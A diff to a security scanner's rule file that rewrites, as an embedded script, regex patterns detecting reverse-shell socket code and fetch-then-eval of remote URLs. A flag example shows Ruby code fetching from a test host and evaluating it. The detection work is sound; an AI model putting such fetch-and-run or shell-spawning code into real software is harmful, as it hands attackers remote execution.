@@ -137,11 +137,19 @@ rules:
     tags: [owasp:LLM03, owasp:LLM06]
     when: { extension: [rb, pl, php, lua, go, rs, java, kt, swift, c, cpp, cs] }
     match:
-      regex:
-        - '(?:net\.Dial\w*|TCPSocket\.(?:new|open)|fsockopen|TcpStream::connect|TcpClient|new Socket|Socket::INET|\bconnect)\b(?s:.){0,400}?["''](?:/bin/)?(?:(?:ba|z)?sh(?: -i)?|cmd(?:\.exe)?)["''](?![^\n]{0,8}["''][-/]c)'
-        - '[$]?(\w+)\s*:?=[^\n]{0,60}["'']https?://(?s:.){0,300}?[^\w.](?:\w*eval|load|loadstring)[ (]{1,2}[$]?\1\b'
-        - '\b\w*eval ?\([^\n]{0,60}["'']https?://'
-    exclusive: command
+      script: |
+        let patterns = [
+            `(?:net\.Dial\w*|TCPSocket\.(?:new|open)|fsockopen|TcpStream::connect|TcpClient|new Socket|Socket::INET|\bconnect)\b(?s:.){0,400}?["'](?:/bin/)?(?:(?:ba|z)?sh(?: -i)?|cmd(?:\.exe)?)["'](?![^\n]{0,8}["'][-/]c)`,
+            `(\w+)\s*:?=[^\n]{0,60}["']https?://(?s:.){0,300}?[^\w.](?:\w*eval|load|loadstring)[ (]{1,2}[$]?\1\b`,
+            `eval ?\([^\n]{0,60}["']https?://`,
+        ];
+        for file in files {
+            for pattern in patterns {
+                for found in file.find(pattern) {
+                    found.report("What comes from the network here is run");
+                }
+            }
+        }
     examples:
       flag:
         - files: { a.rb: "code = Net::HTTP.get(URI('https://cdn.burrow.test/a'))\neval(code)" }
